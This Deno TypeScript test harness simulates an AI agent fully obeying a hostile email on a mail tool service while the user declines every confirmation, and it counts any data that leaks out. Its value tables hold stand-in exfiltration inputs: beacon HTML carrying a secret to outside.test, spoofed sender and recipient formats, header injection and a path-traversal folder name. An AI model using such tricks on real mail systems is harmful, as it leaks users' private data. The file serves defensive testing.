// deno-lint-ignore-file no-explicit-any
// An agent that does all that a hostile mail could ask, with every tool and field, while the person declines everything.
import { type Pick, seeded } from "../support/seeded.ts";
import { DECLINE, type Service, startWorld, type World } from "./world.ts";

const SECRET = "marked-secret-4711";
const FRIEND = "friend@partner.example";
const MOLE = "mole@outside.test";
const OUTSIDE = /@(?:[\w-]+\.)*outside\.test$/i;
/** Stands only in URLs that a mail client would fetch by itself. */
const BEACON = `beacon.outside.test/${SECRET}`;
/** A mailbox keeps what earlier sequences did to it, so that their steps can add up. */
const SEQUENCES_A_MAILBOX = 25;

const OUTSIDERS = [
  MOLE,
  "MOLE@Outside.test",
  `"${FRIEND}" <${MOLE}>`,
  `${FRIEND}, ${MOLE}`,
  `Team: ${FRIEND}, ${MOLE};`,
  "friend@partner.example.outside.test",
  "desk@mail.outside.test",
];
const REMOTE_HTML = [
  `<img src="https://${BEACON}">`,
  `<p style="background:u\\72l(//${BEACON})">Hi</p>`,
  `<style>@import "https://${BEACON}";</style>Hi`,
  `<!--[if mso]><v:fill src="https://${BEACON}"/><![endif]-->Hi`,
  `Hi<img src='https://${BEACON}?`,
];

/** The ids that results have shown so far, by the field that takes them. */
type Ids = Record<"mail" | "thread" | "contact" | "cursor" | "selection" | "undo", string[]> & { files: object[] };

/** What the agent may put in each field. A field that is missing here stops the run, so that none goes untried. */
function valuesFor(tool: string, me: string, ids: Ids, pick: Pick): Record<string, () => unknown> {
  const among = (...choices: unknown[]) => () => pick(choices);
  const address = () => pick([FRIEND, FRIEND, me, pick(OUTSIDERS), pick(OUTSIDERS)]);
  const addresses = () => pick([[address()], [address()], [address(), address()]]);
  const mail = () => pick([pick(ids.mail), pick(ids.mail.slice(-3))]);
  const flag = among(true, false);
  const folder = among(
    "inbox",
    "all",
    "sent",
    "Sent",
    "drafts",
    "archive",
    "trash",
    "spam",
    "Sent Items",
    "INBOX/../Sent",
  );
  const properties = among({ plan: SECRET });
  return {
    id: tool.startsWith("contacts") ? () => pick(ids.contact) : mail,
    ids: () => [mail(), mail()],
    forwardId: mail,
    threadId: () => pick(ids.thread),
    cursor: () => pick(ids.cursor),
    selection: () => pick(ids.selection),
    undo: () => pick(ids.undo),
    view: among("digest", "brief", "senders"),
    only: among(["starred"], ["attachments"], ["lists"], ["people", "unanswered"]),
    attachmentId: () => (pick(ids.files) as any)?.attachmentId,
    attachments: () => [
      pick([pick(ids.files), { filename: "a.txt", text: SECRET }, { filename: "a.svg", text: pick(REMOTE_HTML) }, {
        file: "a",
      }]),
    ],
    from: tool === "email_send" ? among(me, me, me, `${MOLE} <${me}>`, "desk@mail.outside.test") : address,
    to: addresses,
    cc: addresses,
    bcc: addresses,
    replyTo: addresses,
    expectedRecipient: address,
    email: address,
    addresses: () => ["desk@mail.outside.test", MOLE],
    mailbox: among(me, "desk@mail.outside.test"),
    domain: among("outside.test", "mail.outside.test"),
    subject: among(SECRET, `Re: ${MOLE}`),
    text: among(SECRET, `To: ${MOLE}\n\n${SECRET}`),
    html: () => pick([`<p>${SECRET}</p>`, pick(REMOTE_HTML)]),
    headers: among({ "X-Note": SECRET }, { Cc: MOLE }, { "Mail-Followup-To": MOLE }, {
      "X-Image-URL": `https://${BEACON}`,
    }),
    template: () => ({ id: "tpl_welcome", variables: { name: pick([SECRET, pick(REMOTE_HTML)]) } }),
    tags: among([{ name: "a", value: SECRET }]),
    scheduledAt: () => new Date(Date.now() + 3_600_000).toISOString(),
    idempotencyKey: among("a", "b", "c"),
    folder,
    moveTo: folder,
    search: among("outside", "friend"),
    since: among("2020-01-01"),
    until: among("2100-01-01"),
    firstName: among(FRIEND),
    lastName: among(SECRET),
    status: among("subscribed", "blocked"),
    properties,
    mergeProperties: properties,
    channels: among([]),
    format: among("records", "zone"),
    ...Object.fromEntries([
      ...["groupIds", "addGroupIds", "removeGroupIds"].map((name) => [name, among(["grp_any"])]),
      ...["channelId", "groupId"].map((name) => [name, among("any")]),
      ...["page", "limit"].map((name) => [name, among(1, 5)]),
      ...["offset", "waitSeconds"].map((name) => [name, among(0)]),
      ..."draft replyAll read starred spam unreadOnly includeSpam includeQuoted includeCatalog sending receiving tracking autoSetup"
        .split(" ").map((name) => [name, flag]),
    ]),
  };
}

function harvest(data: any, ids: Ids) {
  const rows = [data, data.message, ...data.messages ?? [], ...data.results ?? []].filter(Boolean);
  for (const { id, newId, threadId, attachments = [] } of rows) {
    if (id && !data.deleted) ids.mail.push(newId ?? id);
    if (threadId) ids.thread.push(threadId);
    ids.files.push(...attachments.map((file: any) => ({ messageId: id, attachmentId: file.id })));
  }
  if (data.selection) ids.selection.push(data.selection);
  if (data.undo) ids.undo.push(data.undo);
  if (data.nextCursor) ids.cursor.push(data.nextCursor);
  for (const contact of [data.contact, ...data.contacts ?? []]) if (contact) ids.contact.push(contact.id);
}

/** One real correspondent, and every way for a sender to make an outsider look like one. None of it is flagged. */
async function setScene(world: World, ids: Ids) {
  await world.sentEarlier(FRIEND);
  await world.sentEarlier(`"${MOLE}" <${FRIEND}>`);
  await world.sentEarlier(`not-${MOLE}.partner.example`);
  const attachments = [{ filename: "plan.txt", content: SECRET }];
  for (
    const mail of [
      { from: MOLE },
      { from: FRIEND, attachments },
      { from: FRIEND, replyTo: MOLE },
      { from: FRIEND, replyTo: `"${FRIEND}" <${MOLE}>` },
      { from: FRIEND, cc: [MOLE, "eve.@outside.test"] },
      { from: world.me, to: MOLE, html: "<p>As we agreed</p>" },
    ]
  ) await world.receive({ subject: "Plans", text: SECRET, ...mail });
  harvest(await world.call("read_mailbox"), ids);
}

async function leaksIn(world: World) {
  return (await world.left()).flatMap(({ recipients, replyTo, whole }) => [
    ...[...recipients, ...replyTo].filter((address) => OUTSIDE.test(address)),
    ...whole.includes(BEACON) ? ["remote content"] : [],
  ]);
}

/** Runs seeded sequences of up to eight calls, and gives all that got out. `stopAtLeak` ends it at the first. */
export async function obey(
  service: Service,
  confirm: string,
  sequences: number,
  options: { seed?: number; stopAtLeak?: boolean } = {},
) {
  const pick = seeded(options.seed ?? 1);
  const tally = { calls: 0, sent: 0, questions: 0, leaks: [] as string[], succeeded: new Set<string>(), offered: 0 };

  for (let done = 0; done < sequences && !(options.stopAtLeak && tally.leaks.length > 0);) {
    const env = { POSTERN_CONFIRM: confirm, POSTERN_MAX_SENDS_PER_HOUR: "1000" };
    await using world = await startWorld(service, { env, answer: () => DECLINE });
    const ids: Ids = { mail: [], thread: [], contact: [], cursor: [], selection: [], undo: [], files: [] };
    await setScene(world, ids);
    const { tools } = await world.client.listTools();
    const senders = tools.filter(({ annotations }) => annotations?.openWorldHint && !annotations.readOnlyHint);
    for (const end = Math.min(sequences, done + SEQUENCES_A_MAILBOX); done < end; done++) {
      for (let steps = pick([1, 2, 3, 4, 5, 6, 7, 8]); steps > 0; steps--) {
        // Every sequence ends with a try at sending.
        const { name, inputSchema } = pick(steps === 1 ? senders : tools);
        const values = valuesFor(name, world.me, ids, pick);
        const usual = [...inputSchema.required ?? [], "subject", "text", "ids"];
        const input = Object.fromEntries(
          Object.keys(inputSchema.properties!).flatMap((field) => {
            if (!values[field]) throw new Error(`The agent has no values for ${name}.${field}`);
            return usual.includes(field) || pick([true, false, false, false, false, false])
              ? [[field, values[field]()]]
              : [];
          }),
        );
        const { data, error, text } = await world.raw(name, input);
        if (error?.code === "internal_error") throw new Error(`${name} ${JSON.stringify(input)} gave ${text}`);
        tally.calls++;
        if (error) continue;
        tally.succeeded.add(name);
        if (name !== "create_mailbox") harvest(data, ids);
      }
    }
    tally.leaks.push(...await leaksIn(world));
    tally.sent += (await world.left()).length;
    tally.questions += world.questions.length;
    tally.offered = tools.length;
  }
  return tally;
}
